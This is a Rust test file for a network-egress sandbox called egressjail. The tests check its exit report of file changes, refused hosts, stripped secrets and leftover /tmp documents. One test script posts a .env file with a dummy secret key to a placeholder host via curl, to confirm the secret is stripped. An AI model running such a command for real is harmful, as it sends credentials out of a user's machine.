//! The exit report.

use crate::world::*;

fn report(w: &World, options: &[&str], script: &str) -> String {
    let done = w.jailed(&[&["--report"], options].concat(), script).run();
    let text = done.stderr.clone();
    done.success();
    text
}

#[test]
fn the_report_names_what_changed_and_calls_out_what_git_would_not_show() {
    world(|w| {
        for options in [&["--review"][..], &[]] {
            w.write(".gitignore", ".venv/\n*.pyc\n");
            for file in ["old/a", "old/deep/b", "edited", "saved", "untouched", ".venv/lib.py"] {
                w.write(file, "one\n");
            }
            let text = report(
                w,
                options,
                r#"sleep 0.2; rm -r old; echo two >> edited; echo two > new; mv new saved; echo x >> .venv/lib.py
                   mkdir -p tools/deep; echo x > tools/deep/run; chmod +x tools/deep/run; echo x > stray.pyc
                   touch "$(printf 'bell\007')""#,
            );
            for line in [
                r#"added (2): "bell\007", tools/deep/run"#,
                "changed (2): edited, saved",
                "deleted (2): old/a, old/deep/b",
                "ignored by git (2): .venv/lib.py, stray.pyc",
                "executable (1): tools/deep/run",
                "new folders (1): tools/",
            ] {
                assert_has(&text, line);
            }
            assert_lacks(&text, "untouched");
        }
    });
}

#[test]
fn a_crowded_folder_does_not_hide_a_stray_file() {
    world(|w| {
        let text = report(w, &[], "mkdir build; cd build; touch $(seq 500); touch ../stray");
        assert_has(&text, "added (501): stray, 500 in build/");
    });
}

#[test]
fn the_report_counts_refusals_and_stripped_secrets() {
    world(|w| {
        w.write(".env", "SECRET_KEY=q7Vd2mXk9LpR4sTz8WbN3cYh6JfG\n");
        let script = "curl -s https://api.example.com/ https://api.example.com/; curl -sd @.env https://www.example.com/";
        let text = report(w, &["--allow", "www.example.com"], script);
        assert_has(&text, "hosts refused (1): api.example.com (2 times)");
        assert_has(&text, "secrets stripped (1): ");
        assert_lacks(&text, "q7Vd2mXk9LpR4sTz8WbN3cYh6JfG");
    });
}

#[test]
fn the_report_comes_on_a_terminal_or_when_asked_and_only_if_something_happened() {
    world(|w| {
        assert_eq!(report(w, &[], "cat file.txt; git status; touch /tmp/x ~/.x"), "");
        assert_eq!(w.jailed(&[], "touch piped").run().stderr, "");
        let terminal = w.terminal();
        terminal.enter("egressjail --no-report touch quiet; egressjail touch loud");
        terminal.wait_for("added (1): loud");
        assert_lacks(&terminal.screen(), "(1): quiet");
    });
}

#[test]
fn an_environment_on_a_python_that_only_the_jail_has_is_named() {
    world(|w| {
        w.need("python3");
        let make =
            |python: &str| w.jail(&[], &format!("rm -rf .venv; {python} -m venv --without-pip .venv")).stderr;
        assert_eq!(make("/usr/bin/python3"), "");
        let own =
            "mkdir -p ~/.local/share/uv; cp -L /usr/bin/python3 ~/.local/share/uv; ~/.local/share/uv/python3";
        assert_has(&make(own), ".venv runs on a Python that only the jail has");
        assert_eq!(w.jail(&[], ".venv/bin/python -V > /dev/null").stderr, "");
    });
}

#[test]
fn documents_that_a_run_leaves_in_its_tmp_are_kept_and_named() {
    world(|w| {
        w.write("~/diary.md", "private");
        let kept = "cd ~/.local/state/egressjail/jails/*/tmp; grep -r .";
        let script =
            "cd /tmp; echo plan > plan.md; echo x > a.lock; ln -s ~/diary.md link.md; mkfifo pipe.md";
        assert_has(&report(w, &[], script), "left in the jail's /tmp: plan.md; copies are in");
        assert_lacks(&report(w, &[], "true"), "/tmp");
        assert_eq!(w.outside(kept), "plan.md:plan\n");
        report(w, &["--review"], "echo new > /tmp/shot.PNG");
        assert_eq!(
            w.outside(&format!("{kept} | sort; touch -d -8days plan.md")),
            "plan.md:plan\nshot.PNG:new\n"
        );
        report(w, &[], "echo newer > /tmp/shot.PNG");
        assert_eq!(w.outside(kept), "shot.PNG:newer\n");
        w.outside("egressjail reset; test ! -e ~/.local/state/egressjail/jails/*/tmp");
    });
}
